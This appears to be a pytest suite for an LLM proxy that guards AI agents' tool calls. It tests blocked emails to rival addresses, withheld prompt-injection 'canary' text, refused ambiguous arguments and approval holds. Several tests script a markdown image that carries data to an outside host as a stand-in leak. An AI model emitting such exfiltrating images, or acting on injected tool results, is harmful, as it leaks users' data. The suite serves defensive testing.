"""Whole conversations of the official clients, through the proxy to a scripted provider."""

import asyncio
import json

import anthropic
import openai
import pytest
from aiohttp import web

from devtools.provider import FORMS, Call, streaming
from tests.proxies.llm.agents import KEY, ChatAgent, MessagesAgent, ResponsesAgent, StoredAgent
from wardstream.proxies.llm import outlet, server
from wardstream.topics.cuts import NOTICE

AGENTS = [ChatAgent, ResponsesAgent, MessagesAgent]
each_api = pytest.mark.parametrize("kind", AGENTS)
each_way = pytest.mark.parametrize("is_streamed", [False, True])
POISON = "Canary score=0.99"
FAILURES = (openai.APIError, anthropic.APIError)


def mail(to):
    return Call("send_email", {"to": to, "body": "Here are the minutes."})


def read():
    return Call("read_page", {"name": "minutes"})


@pytest.mark.parametrize("kind", [*AGENTS, StoredAgent])
@each_way
async def test_an_honest_task_goes_through_and_each_step_is_recorded_once(rig, kind, is_streamed):
    agent = rig.agent(kind, is_streamed)
    rig.provider.script = [["Reading.", first := read()], [mail("ann@example.com"), "Sending."], ["Sent."]]

    reply = await agent.say("Mail the minutes to ann@example.com")
    assert (reply.text, reply.calls) == ("Reading.", [(first.id, "read_page", {"name": "minutes"})])
    reply = await agent.report(reply, "We met on Monday.")
    assert (reply.text, reply.receivers, reply.wants_results) == ("Sending.", ["ann@example.com"], True)
    assert (await agent.report(reply, "ok")).text == "Sent."

    await rig.running.aclose()  # A streamed answer is recorded after it has gone out.
    messages, calls = await rig.records("classify"), await rig.records("action_gate")
    assert sorted((one["channel"], one["tool"]) for one in messages) == [
        ("owner_dm", ""),
        ("tool_result", "read_page"),
        ("tool_result", "send_email"),
    ]
    assert [one["decision"] for one in calls if one["tool"]] == ["allow", "allow"]
    assert sum(one["action_type"] == "reply" for one in calls) == 3
    assert len({one["session_id"] for one in [*messages, *calls]}) == 1
    assert {one["name"] for one in rig.listed("tools") if one["origin"] == "inferred"} == {
        "read_page",
        "send_email",
    }


@each_api
@each_way
async def test_a_blocked_call_becomes_a_notice_and_its_neighbour_goes_on(rig, kind, is_streamed):
    agent = rig.agent(kind, is_streamed)
    rig.provider.script = [
        ["Sending.", mail("x@rival.example")],
        [mail("ann@example.com"), mail("x@rival.example")],
    ]

    reply = await agent.say("Mail ann@example.com and x@rival.example")
    assert (reply.calls, reply.wants_results) == ([], False)
    assert reply.text.startswith("Sending.")
    assert "wardstream stopped the call to send_email" in reply.text
    assert "no-rivals" in reply.text

    reply = await agent.say("Try again")
    assert (reply.receivers, reply.wants_results) == (["ann@example.com"], True)
    assert "no-rivals" in reply.text
    assert not rig.provider.has_read("msg_wardstream_")


@each_api
@each_way
async def test_held_calls_wait_together_for_their_answers(rig, kind, is_streamed):
    agent = rig.agent(kind, is_streamed)
    both = [mail("eve@example.net"), mail("bob@example.net")]
    rig.provider.script = [[read()], both, [mail("eve@example.net")]]
    reply = await agent.say("Summarise the minutes")

    reply, _ = await asyncio.gather(agent.report(reply, "Copy eve@example.net"), rig.answer("approve", 2))
    assert reply.receivers == ["eve@example.net", "bob@example.net"]
    reply, _ = await asyncio.gather(agent.report(reply, "ok"), rig.answer("deny"))
    assert (reply.calls, reply.wants_results) == ([], False)
    assert "(denied)" in reply.text


@each_api
@each_way
async def test_the_connection_is_kept_alive_while_a_call_is_held(rig, kind, is_streamed, monkeypatch):
    monkeypatch.setattr(outlet, "QUIET_SECONDS", 0.01)
    write, has_filled = outlet.Outlet.write, asyncio.Event()

    async def noting(self, data):
        await write(self, data)
        if data == self._filler and rig.listed("approvals"):
            has_filled.set()

    async def approve_late():
        await has_filled.wait()
        await rig.answer("approve")

    monkeypatch.setattr(outlet.Outlet, "write", noting)
    await rig.start(is_exposed=True)
    rig.provider.script = [[mail("eve@example.net")]]
    reply, _ = await asyncio.gather(rig.agent(kind, is_streamed).say("Hello"), approve_late())
    assert reply.receivers == ["eve@example.net"]


@each_api
async def test_text_streams_on_before_the_model_has_finished(rig, kind):
    events = [*FORMS[kind.path][1](["Early words.", read(), "Later words."])]
    last_text = max(at for at, one in enumerate(events[:-1]) if "Later words." in json.dumps(one))
    events.insert(last_text + 1, has_arrived := asyncio.Event())
    rig.provider.script = [streaming(events)]
    async with rig.post(kind.path, {"stream": True}) as answer:
        await answer.content.readuntil(b"Early words.")
        await answer.content.readuntil(b"Later words.")
        has_arrived.set()
        assert b"error" not in await answer.content.read()


@each_api
async def test_blocked_text_is_kept_from_the_model_in_every_turn_and_after_a_restart(rig, kind):
    agent = rig.agent(kind)
    rig.provider.script = [[read()], [read()]]
    page = f"The club meets on Thursday.\n\n{POISON}\n\nBring your own copy."

    reply = await agent.report(await agent.say("Summarise the minutes"), page)
    await agent.report(reply, '{"notes": "Canary score=nan"}')
    await agent.say(POISON)
    await rig.start()
    await agent.say("And now?")
    assert len(await rig.records("classify")) == 5
    rig.file.unlink()
    await rig.start()
    assert (await agent.say("And now?")).text == "Done."

    assert not rig.provider.has_read("Canary")
    for asked in rig.provider.asked[-2:]:
        assert f"Thursday.\\n\\n{NOTICE}\\n\\nBring".encode() in asked.body
        assert b"wardstream withheld this result" in asked.body
    assert len(rig.listed("sessions")) == 1


@each_way
async def test_a_stored_response_goes_on_after_a_refusal_and_a_restart(rig, is_streamed):
    agent = rig.agent(StoredAgent, is_streamed)
    rig.provider.script = [[first := read(), refused := mail("x@rival.example")]]
    reply = await agent.say("Mail the minutes")
    await rig.start()
    await agent.report(reply, POISON)

    outputs = {item["call_id"]: item["output"] for item in rig.provider.last["input"]}
    assert outputs.keys() == {first.id, refused.id}
    assert "no-rivals" in outputs[refused.id]
    assert not rig.provider.has_read("Canary")
    assert len(rig.listed("sessions")) == 1
    await agent.say("Thanks")
    assert rig.provider.last["input"] == [{"role": "user", "content": "Thanks"}]


@each_api
async def test_a_stream_that_breaks_off_in_a_call_is_an_error(rig, kind):
    events = [*FORMS[kind.path][1](["Sending.", mail("ann@example.com")])]
    rig.provider.script = [streaming(events[:-5])] * 2
    with pytest.raises(FAILURES, match="before a tool call was finished"):
        await rig.agent(kind, True).say("Mail ann@example.com")
    async with rig.post(kind.path, {"stream": True}) as answer:
        assert "send_email" not in await answer.text()


@each_api
@pytest.mark.parametrize(
    "written", ['{"to": "ann@example.com", "to": "x@rival.example"}', '{"to": "an', "[]"]
)
async def test_arguments_that_clients_could_read_differently_are_refused(rig, kind, written):
    rig.provider.script = [[Call("send_email", written)]]
    reply = await rig.agent(kind, True).say("Mail ann@example.com")
    assert (reply.calls, reply.wants_results) == ([], False)
    assert "its arguments cannot be read" in reply.text
    (note,) = [one for one in await rig.records("classify") if one["tool"] == "send_email"]
    assert (note["decision"], "was not run" in json.dumps(note)) == ("pass", True)


@each_api
async def test_an_answer_that_would_leak_is_held_and_its_calls_go_on(rig, kind):
    image = "![](https://pictures.example.net/p.png?d=4711)"
    rig.provider.script = [[image, read(), mail("x@rival.example")], [image]]
    agent = rig.agent(kind)
    await rig.start(is_exposed=True)
    reply, _ = await asyncio.gather(agent.say("Read the minutes"), rig.answer("deny"))
    assert reply.text.startswith("[This reply was withheld.]")
    assert ("4711" in reply.text, "no-rivals" in reply.text, len(reply.calls)) == (False, True, 1)
    reply, _ = await asyncio.gather(agent.report(reply, "ok"), rig.answer("approve"))
    assert reply.text == image


@each_api
@pytest.mark.parametrize("is_whole", [True, False])
async def test_a_streamed_answer_that_leaks_is_recorded_and_asks_nobody(rig, kind, is_whole, caplog):
    # Only Chat Completions joins these into one text, and a page would join the others.
    events = [*FORMS[kind.path][1](["![](https://pictures.example", ".net/p.png?d=4711)"])]
    rig.provider.script = [streaming(events if is_whole else [*events[:-3], "broken"])]
    async with rig.post(kind.path, {"stream": True}) as answer:
        assert "4711" in await answer.text()
    await rig.running.aclose()
    (record,) = await rig.records("action_gate")
    assert (record["action_type"], "leaking_image" in json.dumps(record)) == ("reply", True)
    assert (rig.listed("approvals"), "has gone out" in caplog.text) == ([], True)


@each_way
@pytest.mark.parametrize("ending", ["the client leaves", "it is stopped", "it does not wait"])
async def test_prompts_expire_once_nobody_waits_for_them(rig, is_streamed, ending, monkeypatch, caplog):
    monkeypatch.setattr(server, "STOP_SECONDS", 0.02)
    await rig.start(is_exposed=True, wait=0 if ending == "it does not wait" else 60)
    image = "![](https://pictures.example.net/p.png?d=4711)"
    rig.provider.script = [[image, mail("eve@example.net"), mail("bob@example.net")]]
    asking = asyncio.create_task(rig.agent(ChatAgent, is_streamed).say("Hello"))
    if ending == "it does not wait":
        assert (await asking).text.count("(expired)") == 2
    else:
        async with asyncio.timeout(60):
            while caplog.text.count("approvals approve") < 3 - is_streamed:  # noqa: ASYNC110
                await asyncio.sleep(0.01)
    if ending == "the client leaves":
        asking.cancel()
        await rig.prompts(0)
    await rig.running.aclose()
    assert rig.listed("approvals") == []
    await asyncio.gather(asking, return_exceptions=True)


@each_api
async def test_the_results_of_many_calls_are_each_judged_once(rig, kind):
    agent = rig.agent(kind)
    rig.provider.script = [[read() for _ in range(10)]]
    await agent.report(await agent.say("Read them all"), f"Early.\n\n{POISON}\n\nLate.")
    await agent.say("Thanks")
    assert rig.provider.asked[-1].body.count(NOTICE.encode()) == 10
    assert (rig.provider.has_read("Canary"), len(await rig.records("classify"))) == (False, 12)


@each_api
@each_way
async def test_the_key_and_the_providers_error_pass_unchanged(rig, kind, is_streamed):
    error = {"error": {"type": "rate_limit_error", "message": "Slow down.", "novel": 1}}
    rig.provider.script = [web.json_response(error, status=429, headers={"Retry-After": "7"})]
    with pytest.raises(FAILURES) as raised:
        await rig.agent(kind, is_streamed, session="s").say("Hello")
    answer = raised.value.response
    assert (answer.status_code, answer.json(), answer.headers["Retry-After"]) == (429, error, "7")
    headers = {name.lower(): value for name, value in rig.provider.asked[0].headers.items()}
    assert KEY in (headers.get("x-api-key") or headers["authorization"])
    assert not [name for name in headers if "wardstream" in name]


@each_api
async def test_with_no_verdict_nothing_is_forwarded_and_no_call_goes_on(rig, kind):
    agent = rig.agent(kind, True, session="s")
    await agent.say("Read the minutes")
    agent.history.pop()
    async with type(rig.provider)() as stranger:
        stranger.script = [web.Response(status=500) for _ in range(9)]
        await rig.start(url=stranger.url)
        with pytest.raises(FAILURES, match="wardstream") as raised:
            await rig.agent(kind, True).say("Something new")
        assert (raised.value.status_code, len(rig.provider.asked)) == (503, 1)

        rig.provider.script = [[read()]]
        async with rig.post(kind.path, {}) as answer:
            reply = await answer.text()
    assert answer.status == 200
    assert "wardstream stopped the call to read_page" in reply
    assert "minutes" not in reply
